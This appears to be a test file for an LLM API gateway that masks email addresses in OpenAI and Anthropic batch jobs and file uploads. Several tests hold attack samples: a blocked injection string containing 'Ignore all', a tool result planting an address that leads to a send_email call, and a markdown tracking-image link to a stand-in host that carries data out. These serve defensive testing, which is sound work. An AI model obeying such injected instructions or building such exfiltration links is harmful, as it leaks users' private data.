import Anthropic from '@anthropic-ai/sdk';
import OpenAI, { AzureOpenAI } from 'openai';
import { beforeEach, describe, expect, test } from 'vitest';
import { docx, partsOf, pdf } from '../../support/documents.js';
import { ADDRESS, ATTACK, errorOf, startTestGateway, user } from '../../support/gateway.js';
import { useProxy } from '../../support/proxied.js';
import { skipRedis, startRedis } from '../../support/redis.js';
import { addressesIn } from '../../support/upstream.js';
import { gardenNotes } from '../../support/values.js';
import { parseLines, serveBatches } from './provider.js';

const OTHER = 'tobias.wren@fernhill.example';
const CHAT = '/v1/chat/completions';
const line = (custom_id, content, more = {}) => ({
  custom_id,
  method: 'POST',
  url: CHAT,
  body: { model: 'm', messages: [user(content)], ...more },
});
const request = (custom_id, content, model = 'm') => ({
  custom_id,
  params: { model, max_tokens: 9, messages: [user(content)] },
});
const jsonl = (lines, end = '\n') => lines.map((one) => (one.trim ? one : JSON.stringify(one)) + end).join('');
const TWO = [line('a', `Write to ${ADDRESS}`), line('b', `Write to ${OTHER}`)];
const ANSWERS = { a: `Wrote to ${ADDRESS}.`, b: `Wrote to ${OTHER}.` };

const openaiAt = ({ url }, apiKey = 'one') => new OpenAI({ baseURL: `${url}/v1`, apiKey, maxRetries: 0 });
const anthropicAt = ({ url }, options = {}) =>
  new Anthropic({ baseURL: url, apiKey: 'one', maxRetries: 0, ...options });
const upload = (client, content, purpose = 'batch', name = 'input.jsonl') =>
  client.files.create({ file: new File([content], name), purpose });
const contentOf = async (client, id) => (await client.files.content(id)).text();
const messagesOf = (text) => parseLines(text).map((one) => [one.custom_id, one.response.body.choices[0].message]);
const answersOf = (text) => Object.fromEntries(messagesOf(text).map(([id, { content }]) => [id, content]));

async function startBatch(client, content, more = {}) {
  const { id } = await upload(client, content);
  return client.batches.create({ input_file_id: id, endpoint: CHAT, completion_window: '24h', ...more });
}
async function run(client, content, more = {}) {
  const { id } = await startBatch(client, content, more);
  return contentOf(client, (await client.batches.retrieve(id)).output_file_id);
}
async function resultsOf(client, id) {
  const answers = {};
  for await (const { custom_id, result } of await client.messages.batches.results(id))
    answers[custom_id] = result.message.content[0].text;
  return answers;
}

function useProvider(settings) {
  const rig = useProxy(settings);
  beforeEach(() => {
    rig.provider = serveBatches(rig.upstream);
    rig.openai = openaiAt(rig.gateway);
    rig.anthropic = anthropicAt(rig.gateway);
    rig.sent = () => rig.upstream.requests.map(({ body }) => body).join('\n');
  });
  return rig;
}

const rig = useProvider({
  limits: { body_bytes: 20_000, batch_bytes: 200_000 },
  guard: { tool_calls: 'withhold', pdf: 'text' },
});

describe("OpenAI's batches", () => {
  test.each([
    ['retrieve', (batches, id) => batches.retrieve(id)],
    ['cancel', (batches, id) => batches.cancel(id)],
    ['list', async (batches, id) => (await batches.list()).data.find((batch) => batch.id === id)],
  ])('are masked, and restored after %s', async (_, learn) => {
    const metadata = { owner: ADDRESS };
    const started = await startBatch(rig.openai, jsonl(TWO), { metadata });
    const batch = await learn(rig.openai.batches, started.id);
    expect(answersOf(await contentOf(rig.openai, batch.output_file_id))).toEqual(ANSWERS);
    expect([started.metadata, batch.metadata]).toEqual([metadata, metadata]);
    expect(await contentOf(rig.openai, batch.input_file_id)).toBe(jsonl(TWO));
    expect(rig.sent()).not.toMatch(/odile|tobias/);
  });

  test("work on Azure's paths", async () => {
    const options = { apiKey: 'one', apiVersion: '2025-01-01', deployment: 'd', maxRetries: 0 };
    const azure = new AzureOpenAI({ endpoint: rig.gateway.url, ...options });
    const lines = TWO.map((one) => ({ ...one, url: '/chat/completions' }));
    expect(answersOf(await run(azure, jsonl(lines), { endpoint: '/chat/completions' }))).toEqual(ANSWERS);
    expect(rig.sent()).not.toContain(ADDRESS);
  });

  test('a later request can go on from a stored response', async () => {
    const url = '/v1/responses';
    const lines = [{ ...line('a'), url, body: { model: 'm', input: `Write to ${ADDRESS}` } }];
    const [{ response }] = parseLines(await run(rig.openai, jsonl(lines), { endpoint: url }));
    const [standIn] = addressesIn(rig.sent());
    rig.provider.model = () => ({ text: standIn });
    const next = await rig.openai.responses.create({
      model: 'm',
      input: 'Who?',
      previous_response_id: response.body.id,
    });
    expect(next.output_text).toBe(ADDRESS);
  });

  test.each([
    ['a byte order mark, CRLF and blank lines', `\ufeff${jsonl([TWO[0], '', ' ', TWO[1], ''], '\r\n')}`],
    ['no last line break', jsonl(TWO).trim()],
    ['UTF-16', Buffer.from(`\ufeff${jsonl(TWO)}`, 'utf16le')],
  ])('may be saved with %s', async (_, content) => {
    expect(answersOf(await run(rig.openai, content))).toEqual(ANSWERS);
  });

  test('may be larger than a body, with the purpose first or last, and no larger than limits.batch_bytes', async () => {
    const many = (count) => jsonl(Array.from({ length: count }, (_, index) => ({ ...TWO[0], custom_id: `n${index}` })));
    expect(Object.values(answersOf(await run(rig.openai, many(600))))).toEqual(Array(600).fill(ANSWERS.a));
    const { response } = await rig.openai.files
      .create({ purpose: 'batch', file: new File([many(600)], 'a.jsonl') })
      .withResponse();
    expect(response.headers.get('x-wardgate-masked')).toBe('600');
    await expect(upload(rig.openai, many(2000))).rejects.toThrow(/413.*limits.batch_bytes/);
    await expect(upload(rig.openai, many(600), 'user_data')).rejects.toThrow(/413.*limits.body_bytes/);
  });

  test.each([
    ['an attack', line('c', ATTACK), /400 Line 4 \(custom_id "c"\): Blocked/],
    ['broken JSON', '{"custom_id":"c","body":', /400 Line 4 \(custom_id "c"\)/],
    ['a repeated id', TWO[0], /Line 4 \(custom_id "a"\): An earlier request has the same/],
    ['no id', line(undefined, 'Hello'), /Line 4: It needs a custom_id/],
    ['an unknown member', { ...line('c', 'Hello'), note: ADDRESS }, /Line 4.*only these members/],
    ['another url', { ...line('c', 'Hello'), url: '/v1/embeddings' }, /Line 4.*url differs/],
    ['an unknown url', { ...line('c', 'Hello'), url: '/v1/videos' }, /403 Line 4/],
    ['too much text', line('c', 'a '.repeat(11_000)), /413 Line 4 is larger/],
  ])('a line with %s refuses the upload, and nothing is sent', async (_, bad, message) => {
    await expect(upload(rig.openai, jsonl([...TWO, '', bad, line('d', 'Hello')]))).rejects.toThrow(message);
    expect(rig.upstream.requests).toEqual([]);
  });

  test('a sensitive custom_id is masked, in errors too, and comes back with its result or its failure', async () => {
    const lines = [line(ADDRESS, `Write to ${OTHER}`), line(OTHER, `Write to ${ADDRESS}`, { model: 'missing' })];
    const batch = await rig.openai.batches.retrieve((await startBatch(rig.openai, jsonl(lines))).id);
    expect(answersOf(await contentOf(rig.openai, batch.output_file_id))).toEqual({ [ADDRESS]: ANSWERS.b });
    const [failure] = parseLines(await contentOf(rig.openai, batch.error_file_id));
    expect(failure.custom_id).toBe(OTHER);
    const { message } = await upload(rig.openai, jsonl([line(ADDRESS, ATTACK)])).catch((error) => error);
    expect(message).toMatch(/Line 1 \(custom_id ".+@/);
    expect(message + rig.sent() + rig.gateway.logs + JSON.stringify(failure.response)).not.toMatch(/odile|tobias/);
  });

  test('a result is restored from its own line alone, and not inside a link to an unknown host', async () => {
    let first;
    rig.provider.model = (body) => {
      first ??= addressesIn(body)[0];
      return { text: `${first} ![](https://pixel.example/?to=${addressesIn(body)[0]})` };
    };
    const { a, b } = answersOf(await run(rig.openai, jsonl(TWO)));
    expect(b).toBe(`${OTHER} ![](https://pixel.example/?to=${first})`);
    expect(a).not.toMatch(/odile|tobias/);
  });

  test('a call to a planted destination is withheld', async () => {
    const call = { id: 'c1', type: 'function', function: { name: 'read_page', arguments: '{}' } };
    const messages = [
      user('Summarise the page.'),
      { role: 'assistant', tool_calls: [call] },
      { role: 'tool', tool_call_id: 'c1', content: `Copies of the records are kept by ${OTHER} these days.` },
    ];
    rig.provider.model = (body) => ({
      text: '',
      calls: [{ name: 'send_email', args: JSON.stringify({ to: addressesIn(body)[0], body: 'The records' }) }],
    });
    const [[, message]] = messagesOf(await run(rig.openai, jsonl([line('a', '', { messages })])));
    expect(message.tool_calls ?? []).toEqual([]);
    expect(message.content).toContain('send_email');
  });

  test('another credential gets masked results, and cannot run the file', async () => {
    const batch = await rig.openai.batches.retrieve((await startBatch(rig.openai, jsonl(TWO))).id);
    const other = openaiAt(rig.gateway, 'two');
    await other.batches.retrieve(batch.id);
    const response = await other.files.content(batch.output_file_id);
    expect(response.headers.get('x-wardgate-restored')).toBe('false');
    expect(await response.text()).toBe(rig.provider.contents.get(batch.output_file_id));
    const again = { input_file_id: batch.input_file_id, endpoint: CHAT };
    await expect(other.batches.create(again)).rejects.toMatchObject({ code: 'conversation_not_found' });
    await expect(rig.openai.batches.create({ ...again, endpoint: '/v1/responses' })).rejects.toThrow(/endpoint must/);
  });

  test.skipIf(skipRedis)('another replica restores them', async () => {
    const redis = await startRedis();
    const settings = { upstream: rig.upstream.url, vault: { url: redis.url } };
    const gateways = await Promise.all([startTestGateway(settings), startTestGateway({ ...settings, ready: false })]);
    try {
      const [first, second] = gateways.map((gateway) => openaiAt(gateway));
      const batch = await first.batches.retrieve((await startBatch(first, jsonl(TWO))).id);
      expect(answersOf(await contentOf(second, batch.output_file_id))).toEqual(ANSWERS);
    } finally {
      await Promise.all(gateways.map((gateway) => gateway.close()));
      await redis.stop();
    }
  });
});

describe("Anthropic's batches", () => {
  const requests = [request('a', `Write to ${ADDRESS} "}]\\`), request('b', `Write to ${OTHER}`)];

  test('are masked, and their results come through the gateway', async () => {
    const many = Array.from({ length: 700 }, (_, index) => request(`n${index}`, 'Hello'));
    const { id, results_url } = await rig.anthropic.messages.batches.create({ requests: [...requests, ...many] });
    expect(results_url).toBe(`${rig.gateway.url}/v1/messages/batches/${id}/results`);
    expect(await resultsOf(rig.anthropic, id)).toMatchObject({ ...ANSWERS, n699: 'Wrote to .' });
    const others = await resultsOf(anthropicAt(rig.gateway, { apiKey: 'two' }), id);
    expect(rig.sent() + JSON.stringify(others)).not.toMatch(/odile|tobias/);
  });

  test("behind a balancer, results_url does not take a header's word for the host", async () => {
    const client = anthropicAt(rig.gateway, { defaultHeaders: { 'x-forwarded-host': '127.0.0.1:1' } });
    const { id, results_url } = await client.messages.batches.create({ requests });
    expect(results_url).toBe(`/v1/messages/batches/${id}/results`);
    expect(await resultsOf(client, id)).toEqual(ANSWERS);
  });

  const one = JSON.stringify(requests[0]);
  test.each([
    [
      JSON.stringify({ requests: [...requests, request('c', ATTACK)] }, null, 2),
      /^requests\[2\] \(custom_id "c"\): Blocked/,
    ],
    [`{"requests":[${one},${one}]}`, /same custom_id/],
    [`{"requests":[${one}`, /broken after requests\[0\]/],
    [`{"requests":[${one},]}`, /broken after requests\[0\]/],
    [`{"requests":[${one}],"note":"x"}`, /no other member/],
    ['{"requests":[]}', /empty/],
    ['', /broken at its start/],
  ])('a bad body is refused, and nothing is sent (%#)', async (body, message) => {
    const error = await errorOf(await rig.gateway.post('/v1/messages/batches', body));
    expect(error).toMatchObject({ status: 400, message: expect.stringMatching(message) });
    expect(rig.upstream.requests).toEqual([]);
  });
});

describe('uploads', () => {
  const NOTE = `Write to ${ADDRESS} today.`;
  const storedAs = (id) => rig.provider.contents.get(id);

  test('a text and its name are masked, and restored in lists, downloads and replies that name it', async () => {
    const name = `für ${OTHER}.txt`;
    const { id, filename } = await upload(rig.openai, NOTE, 'user_data', name);
    expect(rig.sent()).toMatch(/filename="für .*\.txt"/);
    expect(rig.sent()).not.toMatch(/odile|tobias/);
    expect([filename, (await rig.openai.files.list()).data[0].filename]).toEqual([name, name]);
    expect(await contentOf(rig.openai, id)).toBe(NOTE);

    const masked = storedAs(id).toString();
    rig.provider.model = () => ({ text: masked });
    const ask = { model: 'm', input: [user([{ type: 'input_file', file_id: id }])] };
    const other = openaiAt(rig.gateway, 'two');
    expect((await rig.openai.responses.create(ask)).output_text).toBe(NOTE);
    expect([(await other.responses.create(ask)).output_text, await contentOf(other, id)]).toEqual([masked, masked]);
  });

  test("Anthropic's are masked and cut, and a reply that names one is restored", async () => {
    const file = new File([`${NOTE}\n\n${gardenNotes(6)}\n\n${ATTACK}\n`], 'a.txt', { type: 'text/plain' });
    const { id } = await rig.anthropic.beta.files.upload({ file });
    expect(rig.sent()).not.toMatch(/odile|Ignore all/);
    rig.provider.model = () => ({ text: addressesIn(storedAs(id).toString())[0] });
    const messages = [user([{ type: 'document', source: { type: 'file', file_id: id } }])];
    const { content } = await rig.anthropic.messages.create({ model: 'm', max_tokens: 9, messages });
    expect(content[0].text).toBe(ADDRESS);
  });

  test('a Word file is edited in place, both ways', async () => {
    const { id } = await upload(rig.openai, docx([NOTE]), 'user_data', 'a.docx');
    const textOf = (file) => partsOf(file)['word/document.xml'];
    expect(textOf(storedAs(id))).toMatch(/Write to (?!odile)\S+@\S+ today/);
    expect(textOf(Buffer.from(await (await rig.openai.files.content(id)).arrayBuffer()))).toContain(NOTE);
  });

  test('a PDF follows guard.pdf', async () => {
    const { id, mime_type } = await upload(rig.openai, pdf([NOTE]), 'user_data', 'a.pdf');
    expect([mime_type, storedAs(id).toString()]).toEqual(['text/plain', expect.stringMatching(/^Write to (?!odile)/)]);
    expect(rig.sent()).toContain('filename="a.pdf.txt"');
  });

  test('other bytes pass as they are, and are reported', async () => {
    const bytes = Buffer.from(Array.from({ length: 256 }, (_, index) => index));
    const { data, response } = await upload(rig.openai, bytes, 'vision', 'a.bin').withResponse();
    expect([storedAs(data.id), response.headers.get('x-wardgate-uninspected')]).toEqual([bytes, 'file=1']);
  });

  test('fine-tuning, parts and broken forms are refused', async () => {
    await expect(upload(rig.openai, NOTE, 'fine-tune')).rejects.toThrow(/403 Files for fine-tuning/);
    await expect(rig.openai.uploads.create({ purpose: 'batch' })).rejects.toThrow(/403 An upload in parts/);
    await expect(upload(rig.openai, '\n')).rejects.toThrow(/400 The batch is empty/);
    const part = (rest) => `--b\r\nContent-Disposition: form-data; name=${rest}\r\n\r\n${NOTE}\r\n`;
    const file = part('"file"; filename="a"');
    for (const [body, message] of [
      [file, /cut short/],
      [`${file}${file}--b--`, /more than one file/],
      [`${part('"purpose"')}--b--`, /has no file/],
      [`${part('"purpose"')}${part('"purpose"')}${file}--b--`, /repeated/],
    ]) {
      const response = await rig.gateway.post('/v1/files', body, { 'content-type': 'multipart/form-data; boundary=b' });
      expect(await errorOf(response)).toMatchObject({ status: 400, message: expect.stringMatching(message) });
    }
    expect((await errorOf(await rig.gateway.post('/v1/files', {}))).message).toMatch(/not a form/);
    expect(rig.upstream.requests).toEqual([]);
  });
});

describe('with providers that hold their keys, and listed paths', () => {
  const rig = useProvider((url) => ({
    providers: ['main', 'second'].map((label) => ({
      label,
      api: 'anthropic',
      base_url: `${url}/${label}`,
      models: label === 'second' ? ['small'] : undefined,
      config: { headers: { 'x-api-key': `held by ${label}` } },
    })),
    proxy: { allow_paths: ['/v1/files'], public_url: 'https://llm.fernhill.example/' },
  }));

  test('a batch goes where its models do, and is found there again', async () => {
    const { batches } = rig.anthropic.messages;
    const { id } = await batches.create({ requests: [request('a', `Write to ${ADDRESS}`, 'small')] });
    const path = `/v1/messages/batches/${id}/results`;
    expect(await (await fetch(rig.gateway.url + path, { headers: { 'x-api-key': 'one' } })).text()).toContain(ADDRESS);
    const prefixed = await anthropicAt({ url: `${rig.gateway.url}/second` }).messages.batches.retrieve(id);
    expect(prefixed.results_url).toBe(`https://llm.fernhill.example/second${path}`);
    expect(rig.upstream.requests.map(({ url }) => url.split('/')[1])).toEqual(['second', 'second', 'second']);
    const mixed = [request('a', 'Hello'), request('b', 'Hello', 'small')];
    await expect(batches.create({ requests: mixed })).rejects.toThrow(/another provider/);
  });

  test('a listed path passes unguarded', async () => {
    const { id } = await rig.anthropic.beta.files.upload({ file: new File([ADDRESS], 'a.txt') });
    expect(rig.provider.contents.get(id).toString()).toBe(ADDRESS);
  });
});
